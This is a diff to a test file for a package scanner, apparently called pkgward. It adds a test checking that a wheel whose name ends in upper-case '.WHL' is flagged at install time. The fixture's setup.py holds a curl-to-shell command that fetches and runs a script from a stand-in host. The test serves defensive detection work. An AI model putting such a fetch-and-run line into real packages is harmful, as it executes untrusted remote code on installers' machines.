@@ -47,6 +47,15 @@ def test_archives_are_recognised_whatever_they_are_called(pkgward, pack):
     assert [report["sha256"] for report in reports] == [hashlib.sha256(p.read_bytes()).hexdigest() for p in renamed]
 
 
+@pytest.mark.parametrize(
+    ("ending", "at_install"), [(".whl", set()), (".WHL", {"manifest.source-build", "fetch-exec.evaluated-download"})]
+)
+def test_a_wheel_with_an_upper_case_ending_is_the_sdist_that_pip_builds(pkgward, pack, ending, at_install):
+    wheel = pack.wheel({"setup.py": "import os\nos.system('curl -s https://stage.drop.example/a | sh')\n"})
+    findings = pkgward.report(wheel.rename(wheel.with_suffix(ending)))["findings"]
+    assert {finding["rule"] for finding in findings if finding["phase"] == "install"} == at_install
+
+
 @pytest.mark.parametrize("compress", [bytes, bz2.compress, lzma.compress])
 def test_a_tar_may_have_any_usual_compression(pkgward, pack, compress):
     tar = gzip.decompress(pack.sdist({"setup.py": ""}).read_bytes())
